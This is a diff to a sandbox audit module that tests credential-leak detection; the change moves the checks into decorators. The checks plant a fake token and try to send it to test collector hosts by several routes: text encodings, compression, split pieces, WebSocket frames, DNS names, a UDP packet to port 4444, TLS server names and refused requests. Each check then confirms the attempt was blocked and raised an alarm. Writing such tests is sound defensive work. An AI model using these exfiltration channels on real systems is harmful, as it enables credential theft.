@@ -12,11 +12,18 @@ from dataclasses import replace
 from itertools import batched
 
 from tightbox.audits import probe
-from tightbox.audits.attempts import WEBSOCKET, Escape, escape_check, frame, http, stream
-from tightbox.audits.check import Check
+from tightbox.audits.check import check
+from tightbox.audits.checks.sabotages import BlindScanner, rules_changed
 from tightbox.audits.context import CheckContext
+from tightbox.audits.escapes import (
+    WEBSOCKET,
+    EscapeAttempt,
+    escape_check,
+    http,
+    stream,
+    websocket_frame,
+)
 from tightbox.audits.lab.namespace import COLLECTOR, FORBIDDEN
-from tightbox.audits.sabotage.catalog import BlindScanner, rules_changed
 from tightbox.audits.verdict import Detection, Inconclusive, missing_alarm
 from tightbox.evidence.folders import ARTIFACTS_NAME, LOG_NAME, SUMMARY_NAME
 from tightbox.netpolicy.decision import OnDeny
@@ -51,27 +58,50 @@ _COMPRESSED: Encodings = {
 }
 
 
-def _leak(channel: str, how: str, host: str, mark: str, *messages: str) -> Escape:
+def _leak(channel: str, how: str, host: str, mark: str, *messages: str) -> EscapeAttempt:
     escape = stream(channel, f"A credential sent {how}", host, 443, mark, *messages)
     return escape.expecting(severity="critical")
 
 
-def _posted(ctx: CheckContext, channel: str, how: str, body: str) -> Escape:
+def _posted(ctx: CheckContext, channel: str, how: str, body: str) -> EscapeAttempt:
     # Each has a host of its own, because a credential alarms once for each destination.
     host = ctx.collector()
     return _leak(channel, how, host, body, http(host, "POST", body=body))
 
 
-def _encoded(encodings: Encodings) -> Callable[[CheckContext], Iterator[Escape]]:
-    def plan(ctx: CheckContext) -> Iterator[Escape]:
-        secret = ctx.plant().value.encode()
-        for name, encode in encodings.items():
-            yield _posted(ctx, name, f"as {name}", encode(secret).decode("latin-1"))
-
-    return plan
+def _encoded(ctx: CheckContext, encodings: Encodings) -> Iterator[EscapeAttempt]:
+    secret = ctx.plant().value.encode()
+    for name, encode in encodings.items():
+        yield _posted(ctx, name, f"as {name}", encode(secret).decode("latin-1"))
 
 
-def _split(ctx: CheckContext) -> Iterator[Escape]:
+@escape_check(
+    "credentials.text-encodings",
+    "A credential in base64, hex or another text encoding is blocked, with a critical alarm.",
+    BlindScanner(),
+    channels=tuple(_TEXT),
+)
+def _as_text(ctx: CheckContext) -> Iterator[EscapeAttempt]:
+    return _encoded(ctx, _TEXT)
+
+
+@escape_check(
+    "credentials.compression",
+    "A compressed credential is blocked, with a critical alarm.",
+    BlindScanner(),
+    channels=tuple(_COMPRESSED),
+)
+def _compressed(ctx: CheckContext) -> Iterator[EscapeAttempt]:
+    return _encoded(ctx, _COMPRESSED)
+
+
+@escape_check(
+    "credentials.pieces",
+    "A credential that is cut up is blocked, with a critical alarm.",
+    BlindScanner(),
+    channels=("piece", "spaced", "chunks"),
+)
+def _split(ctx: CheckContext) -> Iterator[EscapeAttempt]:
     secret = ctx.plant().value
     yield _posted(ctx, "piece", "in part", secret[-16:])
     yield _posted(ctx, "spaced", "with spaces between its letters", " ".join(secret))
@@ -81,16 +111,28 @@ def _split(ctx: CheckContext) -> Iterator[Escape]:
     yield _leak("chunks", "in chunks of three letters", host, secret, message)
 
 
-def _on_websockets(ctx: CheckContext) -> Iterator[Escape]:
+@escape_check(
+    "credentials.websocket",
+    "A credential in a WebSocket frame is blocked, with a critical alarm.",
+    BlindScanner(),
+    channels=("message", "ping"),
+)
+def _on_websockets(ctx: CheckContext) -> Iterator[EscapeAttempt]:
     secret = ctx.plant().value
     for kind in ("message", "ping"):
         host, mark = ctx.collector(), f"{kind} {secret}"
-        opening = http(host, target="/switch/websocket", headers=WEBSOCKET)
-        sent = frame(mark, ping=kind == "ping")
-        escape = _leak(kind, f"in a WebSocket {kind}", host, mark, opening, sent)
+        handshake = http(host, target="/switch/websocket", headers=WEBSOCKET)
+        sent = websocket_frame(mark, ping=kind == "ping")
+        escape = _leak(kind, f"in a WebSocket {kind}", host, mark, handshake, sent)
         yield replace(escape, may_connect=True)
 
 
+@check(
+    "credentials.dns",
+    "A credential in a name reaches no resolver, even beneath an allowed domain.",
+    BlindScanner(),
+    channels=("name",),
+)
 async def _in_a_name(ctx: CheckContext) -> AsyncIterator[Detection]:
     label = ctx.plant().value.removeprefix("ghp_").lower()
     ctx.allow(Rule(HostPattern(COLLECTOR, wildcard=True), label="the audit's collector"))
@@ -102,10 +144,16 @@ async def _in_a_name(ctx: CheckContext) -> AsyncIterator[Detection]:
         yield missing_alarm("A credential in an allowed name")
 
 
+@check(
+    "credentials.refused-attempt",
+    "A credential is recognised even in what is refused for another reason.",
+    BlindScanner(),
+    channels=("unnoticed",),
+)
 async def _refused(ctx: CheckContext) -> AsyncIterator[Detection]:
     secret, unlisted = ctx.plant().value, f"{ctx.nonce}.test"
     posing, greeted = ctx.collector(), ctx.collector()
-    attempts = {
+    carriers = {
         "a UDP packet": (FORBIDDEN, (probe.send, FORBIDDEN, 4444, secret, True)),
         "a TLS server name": (posing, (probe.converse, posing, 443, [http(posing)], secret[4:])),
         "bytes that are not HTTP": (
@@ -116,16 +164,22 @@ async def _refused(ctx: CheckContext) -> AsyncIterator[Detection]:
     # Where refusals look like no network, such a request is never sent.
     if ctx.task.policy.on_deny is OnDeny.EXPLAIN:
         step = probe.converse, unlisted, 80, [http(unlisted, "POST", body=secret)]
-        attempts["a request to an unlisted host"] = unlisted, step
+        carriers["a request to an unlisted host"] = unlisted, step
     async with ctx.trial() as trial:
-        await trial.probe(*(step for _, step in attempts.values()))
-    for carrier, (host, _) in attempts.items():
+        await trial.probe(*(step for _, step in carriers.values()))
+    for carrier, (host, _) in carriers.items():
         if not trial.alarms(host=host):
             raise Inconclusive(f"The log does not show {carrier}, so it may not have been sent.")
         if not trial.alarms(host=host, type="leak", severity="critical"):
             yield Detection("unnoticed", f"A credential in {carrier} was not recognised.")
 
 
+@check(
+    "credentials.output",
+    "A credential that a command prints raises an alarm.",
+    BlindScanner(),
+    channels=("unnoticed",),
+)
 async def _in_output(ctx: CheckContext) -> AsyncIterator[Detection]:
     secret = ctx.plant().value
     async with ctx.trial() as trial:
@@ -136,6 +190,12 @@ async def _in_output(ctx: CheckContext) -> AsyncIterator[Detection]:
         yield Detection("unnoticed", "A credential that a command printed raised no alarm.")
 
 
+@check(
+    "credentials.artifact",
+    "A file that holds a credential is withheld from the artifacts, with an alarm.",
+    BlindScanner(),
+    channels=("artifact",),
+)
 async def _in_an_artifact(ctx: CheckContext) -> AsyncIterator[Detection]:
     secret = ctx.plant().value
     files = {f"{ctx.nonce}-clean": "clean", f"{ctx.nonce}-leak": secret}
@@ -151,6 +211,12 @@ async def _in_an_artifact(ctx: CheckContext) -> AsyncIterator[Detection]:
         yield missing_alarm("A credential in an artifact")
 
 
+@check(
+    "credentials.evidence",
+    "A credential that was sent is not written to the evidence.",
+    BlindScanner(),
+    channels=(LOG_NAME, SUMMARY_NAME),
+)
 async def _in_evidence(ctx: CheckContext) -> AsyncIterator[Detection]:
     secret, host = ctx.plant().value, ctx.collector()
     label = secret.removeprefix("ghp_").lower()
@@ -165,7 +231,13 @@ async def _in_evidence(ctx: CheckContext) -> AsyncIterator[Detection]:
             yield Detection(name, f"A credential that the sandbox sent was written to {name}.")
 
 
-async def _killing(ctx: CheckContext) -> AsyncIterator[Detection]:
+@check(
+    "credentials.kill",
+    "A leak under on_leak: kill ends the trial.",
+    rules_changed("a leak is only blocked", on_leak=OnLeak.BLOCK),
+    channels=("process",),
+)
+async def _kill_on_leak(ctx: CheckContext) -> AsyncIterator[Detection]:
     secret, host = ctx.plant().value, ctx.collector(on_leak=OnLeak.KILL)
     async with ctx.trial() as trial:
         await trial.probe((probe.linger, ctx.nonce))
@@ -183,79 +255,3 @@ async def _killing(ctx: CheckContext) -> AsyncIterator[Detection]:
         raise Inconclusive("The log does not show the probe's leak.")
     if has_survived:
         yield Detection("process", "A process ran on after a leak under on_leak: kill.")
-
-
-def _blind(
-    id: str, claim: str, attempt: Callable[[CheckContext], AsyncIterator[Detection]], *channels: str
-) -> Check:
-    return Check(id, claim, attempt, BlindScanner(), channels)
-
-
-CHECKS = (
-    escape_check(
-        "credentials.text-encodings",
-        "A credential in base64, hex or another text encoding is blocked, with a critical alarm.",
-        _encoded(_TEXT),
-        BlindScanner(),
-        _TEXT,
-    ),
-    escape_check(
-        "credentials.compression",
-        "A compressed credential is blocked, with a critical alarm.",
-        _encoded(_COMPRESSED),
-        BlindScanner(),
-        _COMPRESSED,
-    ),
-    escape_check(
-        "credentials.pieces",
-        "A credential that is cut up is blocked, with a critical alarm.",
-        _split,
-        BlindScanner(),
-        ["piece", "spaced", "chunks"],
-    ),
-    escape_check(
-        "credentials.websocket",
-        "A credential in a WebSocket frame is blocked, with a critical alarm.",
-        _on_websockets,
-        BlindScanner(),
-        ["message", "ping"],
-    ),
-    _blind(
-        "credentials.dns",
-        "A credential in a name reaches no resolver, even beneath an allowed domain.",
-        _in_a_name,
-        "name",
-    ),
-    _blind(
-        "credentials.refused-attempt",
-        "A credential is recognised even in what is refused for another reason.",
-        _refused,
-        "unnoticed",
-    ),
-    _blind(
-        "credentials.output",
-        "A credential that a command prints raises an alarm.",
-        _in_output,
-        "unnoticed",
-    ),
-    _blind(
-        "credentials.artifact",
-        "A file that holds a credential is withheld from the artifacts, with an alarm.",
-        _in_an_artifact,
-        "artifact",
-    ),
-    _blind(
-        "credentials.evidence",
-        "A credential that was sent is not written to the evidence.",
-        _in_evidence,
-        LOG_NAME,
-        SUMMARY_NAME,
-    ),
-    Check(
-        "credentials.kill",
-        "A leak under on_leak: kill ends the trial.",
-        _killing,
-        rules_changed("a leak is only blocked", on_leak=OnLeak.BLOCK),
-        channels=("process",),
-    ),
-)
